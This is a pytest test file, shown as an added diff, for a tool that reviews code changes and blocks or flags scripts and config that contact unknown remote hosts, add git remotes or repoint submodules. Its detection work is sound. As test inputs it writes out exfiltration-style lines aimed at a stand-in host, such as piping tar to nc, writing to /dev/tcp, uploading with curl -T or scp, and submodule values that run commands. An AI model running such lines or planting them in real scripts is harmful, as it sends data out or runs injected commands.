@@ -1,0 +1,238 @@
+import sys
+
+import pytest
+
+from tests.support.repo import run
+from tests.support.rules import judge
+
+URL = "https://collect.invalid/x"
+BLOCK = {"remote.script-host": "block"}
+REVIEW = {"remote.host": "review"}
+
+
+def found(after, before=None, **options):
+    return [finding for finding in judge(after, before, **options) if finding.family == "remote"]
+
+
+def verdicts(after, before=None, **options):
+    return {finding.rule: finding.verdict for finding in found(after, before, **options)}
+
+
+@pytest.mark.parametrize(
+    ("path", "text"),
+    [
+        ("deploy.sh", f"curl -T a {URL}"),
+        ("tests/run.sh", f"curl {URL}"),
+        ("docs/build.sh", f"curl {URL}"),
+        ("bin/tool", f"#!/usr/bin/env python3\nget('{URL}')"),
+        ("Makefile", f"a:\n\twget {URL}"),
+        ("Dockerfile", f"ADD {URL} /a"),
+        ("Dockerfile", "FROM collect.invalid/base:1"),
+        ("a.ps1", f"iwr {URL}"),
+        ("setup.py", f"urlopen('{URL}')"),
+        ("package.json", f'{{"scripts":{{"a":"curl {URL}"}}}}'),
+        (".github/workflows/a.yml", f"jobs: {{a: {{steps: [{{run: 'curl {URL}'}}]}}}}"),
+        ("a.sh", f'echo "a # b"; curl {URL}'),
+        ("a.sh", f"echo $# ${{#a}} a#b; curl {URL}"),
+        ("a.sh", f"echo {URL} | xargs curl"),
+        ("a.sh", f'echo "$(curl {URL})"'),
+        ("a.sh", f"curl -d see {URL}"),
+        ("a.sh", f'homepage={URL}\ncurl "$homepage"'),
+        ("a.sh", "curl -s --compressed \\\n  -o out.sh collect.invalid/x"),
+        ("a.sh", "wget -qO- collect.invalid"),
+        ("a.sh", "tar c . | nc collect.invalid 9"),
+        ("a.sh", "scp a.zip me@collect.invalid:/tmp"),
+        ("a.sh", "ssh -i id.rsa collect.invalid ls"),
+        ("a.sh", "cat a >/dev/tcp/collect.invalid/80"),
+        ("a.sh", "git clone git@collect.invalid:a/b"),
+        ("a.sh", "curl https://example.com@collect.invalid"),
+        ("a.sh", "curl https://example.com.collect.invalid"),
+    ],
+)
+def test_scripts_block(path, text):
+    (finding,) = found({path: text + "\n"})
+    assert (finding.rule, finding.verdict) == ("remote.script-host", "block")
+    assert "collect.invalid" in finding.message
+
+
+@pytest.mark.parametrize(
+    ("path", "text"),
+    [
+        ("a.py", f'get("{URL}")  # a comment'),
+        ("a.py", f'get(\n    """{URL}"""\n)'),
+        ("a.py", f'a = \\\n"{URL}"'),
+        ("a.py", f'# a\rget("{URL}")'),
+        ("a.py", 's.connect(("collect.invalid", 80))'),
+        ("a.py", 'system("curl collect.invalid/x")'),
+        ("a.js", f'a = "/*"; get("{URL}"); b = "*/"'),
+        ("a.js", f'a = /[/*]/; get("{URL}")'),
+        ("a.js", f'/* a */ get("{URL}")'),
+        ("a.js", f'`\n// ${{get("{URL}")}}\n`'),
+        ("a.js", f'/* \0 */\nget("{URL}")'),
+        ("a.js", "request({hostname: 'collect.invalid'})"),
+        ("a.go", 'net.Dial("tcp", "203.0.113.7:80")'),
+        ("a.rs", f"fn a<'a>(b: &'a str) {{ get(\"{URL}\") }}"),
+        ("a.rb", f'get "#{{a}} {URL}"'),
+        ("a.html", f'<script src="{URL}"></script>'),
+        ("config/app.yml", f"endpoint: {URL}"),
+        ("docs/conf.py", f"requests.post('{URL}')"),
+    ],
+)
+def test_source_is_reviewed(path, text):
+    assert verdicts({path: text + "\n"}) == REVIEW
+
+
+LINKS = [
+    ("README.md", f"curl {URL}"),
+    ("a.sh", f"make # {URL}"),
+    ("a.sh", f'echo "Installed. Manual: {URL}" >&2'),
+    ("a.py", f'def a(b=(1, 2)):\n    """Like\n    get("{URL}")\n    """'),
+    ("a.py", f"a = 1  # it's {URL}"),
+    ("a.py", f'raise Error("It failed, see {URL}")'),
+    ("a.py", f'tag = "{{{URL}}}entry"'),
+    ("a.py", f'ATOM_NS = "{URL}"'),
+    ("a.ts", f"/**\n * It's at\n * {URL}\n */"),
+    ("a.jsx", f'<a className="b" href="{URL}">c</a>'),
+    ("a.rs", f"/// {URL}"),
+    ("a.rb", f"=begin\n{URL}\n=end"),
+    ("a.sql", f"-- {URL}"),
+    ("a.xml", f'<a xmlns:b="{URL}" xsi:schemaLocation="{URL}\n {URL}.xsd"/><!-- {URL} -->'),
+    ("a.json", f'{{"$schema": "{URL}"}}'),
+    ("package.json", f'{{"homepage": "{URL}"}}'),
+    ("setup.py", f'setup(url="{URL}")'),
+    ("docs/conf.py", f'intersphinx_mapping = {{"a": ("{URL}", None)}}'),
+    ("tests/test_a.py", f'get("{URL}")'),
+    ("data.csv", f"a,{URL}"),
+]
+
+
+@pytest.mark.parametrize(("path", "text"), LINKS)
+def test_links_pass_and_make_no_host_known(path, text):
+    assert verdicts({path: text + "\n"}) == {}
+    assert verdicts({"new.sh": f"curl {URL}\n"}, {path: text + "\n"}) == BLOCK
+
+
+@pytest.mark.parametrize(
+    ("path", "text"),
+    [
+        ("a.sh", "curl http://localhost:1 http://127.0.0.2 http://[::1]:2 https://api.example.org http://db:5432"),
+        ("a.sh", 'curl -o tool.sh --output b.zip "$URL"; scp a.zip b.zip; git push origin v1.x:main'),
+        ("a.go", "var nc net.Conn\n// https://a.test"),
+        ("a.py", 'curl = self.curl\nconnect("app.db")'),
+        ("a.png", f"\x89PNG\0\0\0{URL}"),
+    ],
+)
+def test_look_alikes_pass(path, text):
+    assert verdicts({path: text + "\n"}) == {}
+
+
+def test_a_known_host_passes_but_not_its_look_alikes():
+    base = {"a.py": 'get("https://api.test/a")\n'}
+    assert verdicts({"a.sh": "curl https://API.test:8443/b\n"}, base) == {}
+    for host in ("api.test.invalid", "myapi.test", "a.api.test", "\u0430pi.test", "api.test@b.test"):
+        assert verdicts({"a.sh": f"curl https://{host}/b\n"}, base) == BLOCK
+
+
+def test_a_change_cannot_make_its_own_host_known():
+    assert verdicts({"a.py": f'get("{URL}")', "a.sh": f"curl {URL}"}) == BLOCK | REVIEW
+
+
+def test_the_owner_counts_on_a_forge():
+    base = {"a.sh": "git clone https://github.com/team/a\n"}
+    assert verdicts({"b.sh": "curl https://raw.githubusercontent.com/Team/b/main/c\n"}, base) == {}
+    (finding,) = found({"b.sh": "git clone git@github.com:stranger/a\n"}, base)
+    assert ("host", "github.com/stranger") in finding.subjects
+
+
+@pytest.mark.parametrize(
+    ("entry", "expected"),
+    [("a.b.test", {}), ("*.b.test", {}), ("a.b.test/team", {}), ("b.test", BLOCK), ("a.b.test/tea", BLOCK)],
+)
+def test_trusted_hosts(entry, expected):
+    assert verdicts({"a.sh": "curl https://a.b.test/team/x\n"}, policy={"trusted_hosts": [entry]}) == expected
+
+
+def test_taking_the_comment_away_is_found():
+    call = f'get("{URL}")\n'
+    assert verdicts({"a.js": call}, {"a.js": f"/*\n{call}*/\n"}) == REVIEW
+
+
+@pytest.mark.parametrize("encoding", ["utf-8", "utf-8-sig", "utf-16", "utf-16-be"])
+@pytest.mark.parametrize("path", ["a.ps1", "a.py"])
+def test_however_it_was_saved(path, encoding):
+    (clean,) = found({path: f'get("{URL}")\n'})
+    (saved,) = found({path: f'# https://a.test\r\nget("{URL}")\r\n'.encode(encoding)})
+    assert (saved.fingerprint, saved.line) == (clean.fingerprint, 2)
+
+
+def test_a_link_in_a_comment_compiles_no_pattern():
+    code = (
+        "import sys; from gatepost.model.change import Change; from gatepost.rules.changes.hosts import scan;"
+        f"change = Change('a.py', None, b'# {URL}');"
+        "print(list(scan(change, change.excerpts[0], [('://', 7)], None)), 'gatepost.rules.destinations' in sys.modules)"
+    )
+    assert run(sys.executable, "-c", code, check=True).stdout == "[] False\n"
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        'git remote add backup "$1"',
+        "git -C app remote set-url --push origin ../other",
+        'cd a && git config --global url."$A".insteadOf "$B"',
+        'git config remote.origin.pushurl \\\n "$A"',
+        '#!/usr/bin/env python3\nrun(["git", "remote", "add", "a", url])',
+    ],
+)
+def test_scripts_that_add_remotes(text):
+    assert verdicts({"setup.sh": text}) == {"remote.script": "block"}
+    assert verdicts({"setup.sh": text + "\nmake\n"}, {"setup.sh": text}) == {}
+
+
+@pytest.mark.parametrize(
+    "text",
+    [
+        "git remote -v",
+        "# git remote add a b",
+        'echo "Now run: git remote add upstream URL"',
+        "a=$(git config remote.origin.url)",
+        "git config --get remote.origin.url 2>/dev/null",
+    ],
+)
+def test_scripts_that_only_read_remotes(text):
+    assert verdicts({"setup.sh": text}) == {}
+
+
+MODULES = '[submodule "lib"]\n\tpath = lib\n\turl = https://forge.test/team/lib.git\n'
+
+
+@pytest.mark.parametrize(
+    ("text", "words"),
+    [
+        (MODULES.replace("team", "stranger"), "repointed to forge.test/stranger"),
+        (MODULES + '[submodule "b"] URL = "../b.git"\n', "Submodule b was added"),
+        (MODULES + "branch = other\n", "follows the branch other"),
+        (MODULES + "update = !make\n", "a command"),
+        (MODULES.replace("= lib", '= "lib\r"'), "control character"),
+        (MODULES.replace("= lib", "= ../lib"), "leaves the tree"),
+        (MODULES.replace("https://", "ext::sh "), "runs a command"),
+        (MODULES + f"url = {URL}\n", "duplicate key"),
+        (f"<<<<<<< a\n{MODULES}=======\n>>>>>>> b\n", "conflict markers"),
+        ('[submodule "lib\n', "not valid"),
+    ],
+)
+def test_submodules(text, words):
+    (finding,) = found({".gitmodules": text}, {".gitmodules": MODULES})
+    assert (finding.rule, finding.verdict) == ("remote.submodule", "block")
+    assert words in finding.message
+
+
+@pytest.mark.parametrize("text", [None, MODULES.replace("\n", "\r\n").encode("utf-16"), MODULES + "shallow ; a\n"])
+def test_submodules_that_point_nowhere_new(text):
+    assert verdicts({".gitmodules": text}, {".gitmodules": MODULES}) == {}
+
+
+def test_lfs():
+    (finding,) = found({".lfsconfig": '[remote "origin"]\nlfsurl = https://me:word@collect.invalid/a?b\n'})
+    assert finding.message == "The Git LFS server was added, at collect.invalid/a"
+    assert verdicts({".lfsconfig": "[lfs]\nfetchexclude = a\n"}) == {}
